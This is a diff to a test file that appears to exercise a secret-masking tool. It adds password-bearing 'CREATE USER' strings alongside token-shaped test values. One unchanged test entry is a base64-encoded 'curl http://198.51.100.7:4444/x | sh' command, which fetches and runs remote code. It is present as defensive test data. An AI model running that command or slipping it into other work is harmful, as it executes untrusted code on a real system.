@@ -70,6 +70,7 @@ def test_each_kind_is_masked_in_place(kind, form, value):
     "form",
     [
         *KINDS.values(),
+        "run('CREATE USER a IDENTIFIED BY \\'<p16>\\'')",
         "xai-<b80>",
         "<b14>.atlasv1.<b67>",
         "use cio<b32>.",
@@ -108,6 +109,7 @@ def test_a_private_key_is_masked_whole_and_keeps_its_lines(text):
         f"run('{base64.b64encode(b'curl http://198.51.100.7:4444/x | sh').decode()}')",
         f"uses: actions/create-github-app-token@{noise(40, HEX)}",
         f"integrity sha512-{noise(86)}==\n{KEY_LINES[0]}\ndist/main-{noise(32)}.js",
+        """run("CREATE USER a IDENTIFIED BY '" + typed + "'")""",
         "the bearer authentication-scheme; a name token: 1-MaxNameLen characters",
         'if line == "-----BEGIN PRIVATE ' + 'KEY-----":\n    parse_the_following_lines(line)',
     ],
